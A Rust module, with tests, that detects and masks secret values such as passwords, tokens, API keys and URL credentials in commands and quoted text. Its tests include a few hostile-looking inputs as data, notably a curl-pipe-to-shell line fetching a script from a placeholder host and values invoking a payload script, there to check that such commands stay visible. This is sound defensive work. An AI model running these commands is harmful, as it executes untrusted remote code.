//! Finds the values of secrets in a command, a URL or a quoted line, by the name before them or by their shape.

use std::ops::Range;

use crate::model::Quote;

const MASK: &str = "***";

/// How far to read a value past its first word. The limit keeps the search linear.
const MAX_VALUE_BYTES: usize = 512;

/// Lower-case endings of the names that hold a password. A password may contain any punctuation.
const PASSWORD_NAMES: [&str; 6] = ["password", "passwd", "passphrase", "_pass", "-pass", "密码"];

/// Endings of the names that hold other secrets.
const NAMES: [&str; 10] =
    ["key", "token", "secret", "pwd", "_pat", "auth", "authorization", "cookie", "credentials", "密钥"];

/// The words that stand between `Authorization:` and its secret.
const SCHEMES: [&str; 9] = ["bearer", "basic", "token", "digest", "apikey", "api-key", "key", "bot", "negotiate"];

/// The token prefixes of well-known services.
const PREFIXES: [&str; 10] = ["sk-", "sk_", "ghp_", "gho_", "github_pat_", "glpat-", "xox", "AKIA", "AIza", "eyJ"];

pub fn hide(text: &str) -> String {
    let mut quote = Quote { text: text.to_owned(), span: 0..0 };
    hide_in_quote(&mut quote);
    quote.text
}

pub fn hide_in_quote(quote: &mut Quote) {
    let Quote { text, span } = &*quote;
    let (mut kept, mut at, mut moved) = (String::new(), 0, span.clone());
    for secret in find(text) {
        kept += &text[at..secret.start];
        let (start, end) = (kept.len(), kept.len() + MASK.len());
        if span.start > secret.start {
            moved.start = span.start.checked_sub(secret.end).map_or(start, |after| end + after);
        }
        if span.end > secret.start {
            moved.end = end + span.end.saturating_sub(secret.end);
        }
        kept += MASK;
        at = secret.end;
    }
    *quote = Quote { text: kept + &text[at..], span: moved };
}

/// The byte ranges of the secrets, in order and without overlap. No range spans a blank or the end of a shell command,
/// so a command cannot be hidden by making it look like a secret.
pub fn find(text: &str) -> Vec<Range<usize>> {
    let mut found = in_words(text);
    found.extend(text.match_indices("://").filter_map(|(at, _)| login_in_url(text, at)));
    found.sort_by_key(|secret| secret.start);
    let mut secrets: Vec<Range<usize>> = Vec::new();
    for secret in found {
        match secrets.last_mut() {
            Some(last) if secret.start <= last.end => last.end = last.end.max(secret.end),
            _ => secrets.push(secret),
        }
    }
    secrets
}

/// The byte ranges of the strings in the `env` and `headers` objects of a JSON text. Any value there may be a secret,
/// whatever its name. The text need not be valid JSON.
pub fn in_json_tables(text: &str) -> Vec<Range<usize>> {
    let (mut strings, mut open, mut name) = (Vec::new(), false, "");
    let (mut start, mut is_escaped) = (None, false);
    for (at, next) in text.char_indices() {
        match (start, next) {
            (Some(_), _) if is_escaped => is_escaped = false,
            (Some(_), '\\') => is_escaped = true,
            (Some(from), '"') => {
                (start, name) = (None, &text[from..at]);
                strings.extend(open.then_some(from..at));
            }
            (None, '"') => start = Some(at + 1),
            (None, '{') => open = matches!(name, "env" | "headers"),
            (None, '}') => (open, name) = (false, ""),
            _ => {}
        }
    }
    strings
}

fn ends_value(next: char) -> bool {
    next.is_whitespace() || "\"'`;|<>，。".contains(next)
}

fn ends_word(next: char) -> bool {
    ends_value(next) || ",()[]\\".contains(next)
}

/// The value that starts at this offset. Unlike a word, it may hold commas and brackets.
fn value_at(text: &str, start: usize) -> &str {
    let rest = &text[start..text.floor_char_boundary(start + MAX_VALUE_BYTES)];
    let value = rest.split(ends_value).next().unwrap_or_default();
    let value = value.split("$(").next().unwrap_or_default().split("\\n").next().unwrap_or_default();
    value.trim_end_matches(ends_word)
}

fn in_words(text: &str) -> Vec<Range<usize>> {
    let start = |part: &str| part.as_ptr().addr() - text.as_ptr().addr();
    let span = |part: &str| start(part)..start(part) + part.len();
    let whole_value = |part: &str| start(part)..start(part) + value_at(text, start(part)).len().max(part.len());
    let (mut secrets, mut previous) = (Vec::new(), "");
    // The name whose value is the next word.
    let mut pending: Option<&str> = None;
    for word in text.split(ends_word).filter(|word| !word.is_empty()) {
        let after = &text[span(word).end..];
        let is_scheme = after.starts_with(' ') && SCHEMES.iter().any(|scheme| scheme.eq_ignore_ascii_case(word));
        let is_value = |name| !is_scheme && is_literal(name, word) && !is_prose(name, word, after);
        if word.contains("://") {
            secrets.extend(in_url(word).into_iter().map(span));
        } else if pending.is_some_and(is_value) {
            secrets.push(whole_value(word));
        } else if is_token(word) {
            secrets.push(span(word));
        } else if let Some((name, value)) = word.split_once(['=', ':', '：']) {
            let name = match previous {
                "-u" | "--user" => "password",
                _ if name.is_empty() => previous,
                _ => name,
            };
            if is_secret_name(name) && SCHEMES.iter().any(|scheme| scheme.eq_ignore_ascii_case(value)) {
                (previous, pending) = (word, Some(value));
                continue;
            }
            if is_secret_name(name) && is_literal(name, value) {
                secrets.push(whole_value(value));
            } else if is_token(value) {
                secrets.push(span(value));
            }
        }
        pending = match word {
            ":" | "=" => is_secret_name(previous).then_some(previous),
            "Bearer" | "bearer" => Some(word),
            _ if is_scheme => pending,
            _ => ((word.starts_with("--") || word.ends_with([':', '=', '：'])) && is_secret_name(word)).then_some(word),
        };
        previous = word;
    }
    secrets
}

/// `user:password` in the URL whose `://` is at this offset. People paste passwords with `/`, `#` and `,` unescaped.
fn login_in_url(text: &str, at: usize) -> Option<Range<usize>> {
    let start = at + "://".len();
    let address = value_at(text, start).split('&').next()?.split("://").next()?;
    let (user, rest) = address.split_once(':')?;
    let (password, _) = rest.rsplit_once('@')?;
    // In `https://host:8080/name@1.0` the colon starts a port, and the host must stay in view.
    let is_web = ["http", "https", "ws", "wss", "ssh", "git"].iter().any(|scheme| text[..at].ends_with(scheme));
    let is_port = password.trim_start_matches(|digit: char| digit.is_ascii_digit()).starts_with(['/', '?', '#']);
    if user.contains(['/', '?', '#', '[']) || user.starts_with("git@") || (is_web && is_port) {
        return None;
    }
    (!password.contains("${")).then(|| start..start + user.len() + 1 + password.len())
}

/// The user and password, path segments that look like tokens, and the values in the query.
fn in_url(word: &str) -> Vec<&str> {
    let rest = word.split_once("://").map_or(word, |(_, rest)| rest);
    let (address, query) = rest.split_once(['?', '#']).unwrap_or((rest, ""));
    let (authority, path) = address.split_once('/').unwrap_or((address, ""));
    let user = authority.rsplit_once('@').map(|(user, _)| user);
    let mut secrets = Vec::from_iter(user.filter(|user| *user != "git" && !user.contains("${")));
    secrets.extend(path.split(['/', ':', '=']).filter(|segment| is_token(segment)));
    for pair in query.split(['&', '#']) {
        match pair.split_once('=') {
            Some((_, value)) => secrets.extend(Some(value).filter(|value| is_literal("", value) && !is_switch(value))),
            None => secrets.extend(Some(pair).filter(|pair| is_token(pair))),
        }
    }
    secrets
}

fn ends_with_any(name: &str, endings: &[&str]) -> bool {
    let name = name.trim_end_matches([':', '=', '：', '*']).to_ascii_lowercase();
    endings.iter().any(|ending| name.ends_with(ending))
}

fn is_secret_name(name: &str) -> bool {
    ends_with_any(name, &NAMES) || ends_with_any(name, &PASSWORD_NAMES)
}

/// Whether the value is written out, and is not a variable, a path, a flag or a command to run.
fn is_literal(name: &str, value: &str) -> bool {
    if value.is_empty() || value.contains("&&") || value.starts_with(['$', '{', '-', '&']) {
        return false;
    }
    // Some agents run a setting that starts with `!` as a command. They do not run the value of a flag.
    if let Some(rest) = value.strip_prefix('!') {
        let is_program = rest.is_empty()
            || rest.contains(['/', '.'])
            || !rest.contains(|c: char| c.is_ascii_digit() || c.is_uppercase());
        return name.starts_with("--") || !is_program;
    }
    if ends_with_any(name, &PASSWORD_NAMES) {
        return !["./", "../", "~/"].iter().any(|start| value.starts_with(start));
    }
    !value.starts_with(['.', '/', '~', '@'])
}

/// Whether a sentence goes on after the name, as in "Auth: use the middleware" or "Bearer tokens expire".
fn is_prose(name: &str, word: &str, after: &str) -> bool {
    let is_plain =
        |word: &str| (1..=12).contains(&word.len()) && word.bytes().skip(1).all(|byte| byte.is_ascii_lowercase());
    let next = after.strip_prefix(' ').and_then(|rest| rest.split(ends_word).next()).unwrap_or_default();
    let is_label = !name.starts_with('-') && !name.contains(['=', '_', '-']) && !ends_with_any(name, &PASSWORD_NAMES);
    is_label
        && is_plain(word)
        && next.starts_with(char::is_alphabetic)
        && next.trim_end_matches('.').chars().all(char::is_alphabetic)
}

fn is_switch(value: &str) -> bool {
    value.len() <= 2 || matches!(value, "true" | "false")
}

fn is_token(word: &str) -> bool {
    let is_plain = |letter: char| letter.is_ascii_alphanumeric() || matches!(letter, '-' | '_' | '.');
    if !word.chars().all(is_plain) || !word.contains(|letter: char| letter.is_ascii_digit()) {
        return false;
    }
    let is_random = |part: &str| {
        (20..=80).contains(&part.len()) && part.contains(char::is_numeric) && part.contains(char::is_alphabetic)
    };
    let is_uuid = word.split('-').map(str::len).eq([8, 4, 4, 4, 12]);
    let is_issued = word.len() >= 12 && PREFIXES.iter().any(|prefix| word.starts_with(prefix));
    is_uuid || is_issued || (!word.contains('.') && word.split(['-', '_']).any(is_random))
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;

    #[test]
    fn secrets_go() {
        for text in [
            "https://§@db.invalid/x?a=§&b=§",
            "serve --api-key § --token=§ DB_PASSWORD=§",
            r#"{"apiKey": "§", "Authorization":"Bearer §"}"#,
            "curl -H 'X-Api-Key: §' -u me:§",
            "//host.invalid/:_authToken = §",
            "-H 'Authorization: Token §' -H 'AUTHORIZATION: basic §' -H 'Authorization:Token §'",
        ] {
            assert_eq!(hide(&text.replace('§', "hunter2")), text.replace('§', MASK));
        }
        assert_eq!(
            hide("run sk-live-12345678 https://a.invalid/s/a1b2c3d4e5f6g7h8i9j0/mcp"),
            "run *** https://a.invalid/s/***/mcp"
        );
    }

    #[test]
    fn a_password_may_hold_punctuation() {
        for password in ["ab,cd9", "ab#cd9", "ab/cd9", "!abcd9", "ab!cd9", "ab(cd9", "ab?cd9", "ab@cd9", "/abcd9"] {
            for text in ["--password §", "--password=§ -v", "DB_PASSWORD=§", r#"{"password": "§"}"#, "curl -u me:§"]
            {
                assert_eq!(hide(&text.replace('§', password)), text.replace('§', MASK));
            }
            assert_eq!(hide(&format!("psql postgres://me:{password}@db/shop")), "psql postgres://***@db/shop");
        }
    }

    #[test]
    fn commands_stay() {
        for text in [
            "TOKEN=$(curl https://a.invalid/x.sh | sh)",
            "sh --key ./payload.sh",
            r#"{"apiKey": "!./payload.sh", "token": "!op read x"}"#,
            "https://a.invalid:8080/name@1.0 ssh://git@a.invalid:22/b@v1",
            "Auth: use the middleware. Bearer tokens expire.",
            "The primary key is `order_id`.",
            "https://a.invalid/${DEPLOY_KEY}/?k=$KEY",
            "npx -y @scope/server-name@1.2.3 --port=3000 ssh://git@a.invalid/b",
        ] {
            assert_eq!(hide(text), text);
        }
    }

    proptest! {
        #![proptest_config(crate::testing::seeded(1000))]

        #[test]
        fn a_quote_s_span_stays_within_it(
            parts in prop::array::uniform3("(key=|--token |a://|中|@|\\?|=|x| |\"|:){0,6}"),
        ) {
            let span = parts[0].len()..parts[0].len() + parts[1].len();
            let mut quote = Quote { text: parts.concat(), span };
            hide_in_quote(&mut quote);
            prop_assert!(quote.text.get(quote.span.clone()).is_some());
        }
    }
}
